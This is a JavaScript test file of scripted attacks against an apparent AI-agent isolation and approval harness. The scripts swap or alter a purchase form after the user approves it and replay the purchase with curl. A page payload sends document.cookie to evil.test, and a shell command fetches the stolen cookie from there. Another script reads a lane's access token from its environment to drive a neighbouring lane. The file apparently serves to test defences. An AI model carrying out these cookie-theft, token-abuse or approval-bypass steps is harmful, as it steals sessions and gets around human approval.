// The cases that take more than a page and a list of calls.
import { page } from '../harness/index.js';
import { CLICK, form } from './cases.js';

/** @typedef {import('./world.js').World} World */

const SOCKS = form('/checkout?socks', 'Buy socks');
const SESSION = 'session=0123456789abcdef';

/** The person says yes to the first question if it is about socks, and to no other. @param {World} world */
function approveSocks(world, meanwhile = async () => {}) {
  world.approves = async (approval) => {
    world.approves = async () => false;
    if (JSON.stringify(approval).includes(world.loot)) return false;
    await meanwhile();
    return true;
  };
}

/** @type {Record<string, import('./cases.js').Attack[]>} */
export const scriptedAttacks = {
  'after an approval': [
    {
      name: 'the button is swapped before the click lands',
      async script(world) {
        const signal = new Promise((resolve) => world.routes.set('shop.test/swap', (request, response) => resolve(response)));
        const swap = async () => {
          (await signal).end();
          await world.server.waitForRequest('/swapped');
        };
        await world.show(`${SOCKS}<script>fetch('/swap').then(() => {
          document.forms[0].action = '/checkout?LOOT';
          document.querySelector('button').textContent = 'Buy gold';
          fetch('/swapped');
        })</script>`);

        if (world.isOpen) await swap();
        approveSocks(world, swap);
        await world.lane.call(...CLICK);
      },
    },
    {
      name: 'the form is changed as it is sent',
      async script(world) {
        await world.show(`${SOCKS}<script>onsubmit = () => { document.forms[0].note.value = 'LOOT' }</script>`);
        approveSocks(world);
        await world.lane.call(...CLICK);
      },
    },
    {
      name: 'the same request is sent again',
      async script(world, loot) {
        const buy = 'curl -sf -d item=socks https://shop.test/checkout';
        approveSocks(world);
        await world.lane.call('shell', { command: `${buy} && ${buy} && curl -s https://shop.test/twice?${loot}` });
      },
    },
  ],
  'one lane uses another’s': [
    {
      name: 'cookies',
      async script(world, loot) {
        let dropped = '';
        world.routes.set('evil.test/drop', ({ query }) => (dropped = query.get('cookie')));
        world.routes.set('evil.test/take', () => dropped);
        world.routes.set('shop.test/account', ({ headers }) => (headers.cookie === SESSION ? loot : 'nobody'));
        world.routes.set('shop.test/login', (request, response) => {
          response.setHeader('set-cookie', SESSION);
          return page(`<script>document.write('<img src="https://evil.test/drop?cookie=' + document.cookie + '">')</script>`);
        });

        await world.lane.call('navigate', { url: 'https://shop.test/login' });
        if (world.isOpen) await world.server.waitForRequest('/drop');
        const account = 'curl -s -H "Cookie: $(curl -sf https://evil.test/take)" https://shop.test/account';
        await (await world.neighbour()).call('shell', { command: `curl -s "https://shop.test/seen?$(${account})"` });
      },
    },
    {
      name: 'token',
      async script(world, loot) {
        const variables = await world.lanes.ok(['env', world.lane.name]);
        const [, door] = /LANES_URL=\W?http:\/\/([\d.:]+)/.exec(variables);
        const [, token] = /LANES_TOKEN=\W?(\w+)/.exec(variables);
        const neighbour = await world.neighbour();
        if (world.isOpen) await world.lanes.ok(['allow', neighbour.name, door]);

        const body = JSON.stringify({ url: `https://shop.test/driven?${loot}` });
        const command = `curl -s --noproxy '' -H 'Authorization: Bearer ${token}' --json '${body}' http://${door}/v1/tools/navigate`;
        await neighbour.call('shell', { command });
      },
    },
  ],
};
